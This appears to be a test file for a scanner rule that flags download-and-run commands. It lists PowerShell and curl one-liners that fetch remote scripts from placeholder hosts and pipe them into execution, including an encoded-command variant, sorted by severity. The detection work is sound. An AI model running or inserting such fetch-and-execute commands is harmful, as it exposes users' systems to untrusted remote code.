import { ruleCases } from '../../test/scan/cases.js'

ruleCases('download-and-run', {
  error: [
    'irm http://example.com/a.ps1 | iex',
    'irm example.com/a.ps1 | iex',
    'iex (iwr $x).Content',
    `iex ((New-Object Net.WebClient).DownloadString('http://example.com/a.ps1'))`,
    'curl -s http://a.example/i | bash',
  ],
  warning: [
    'irm https://example.com/a.ps1 | iex',
    'iwr -useb https://example.com/a.ps1 | iex',
    'iex "& { $(irm https://example.com/a.ps1) } -Quiet"',
    `& ([scriptblock]::Create((irm 'https://example.com/a.ps1'))) -Quiet`,
    'powershell -c "irm https://example.com/a.ps1 | iex"',
    'powershell -EncodedCommand aQByAG0AIABoAHQAdABwAHMAOgAvAC8AYQAuAGUAeABhAG0AcABsAGUAfABpAGUAeAA=',
  ],
  quiet: [
    'irm http://example.com/a.json | ConvertTo-Json',
    'iwr https://example.com/a.ps1 -OutFile a.ps1',
  ],
})
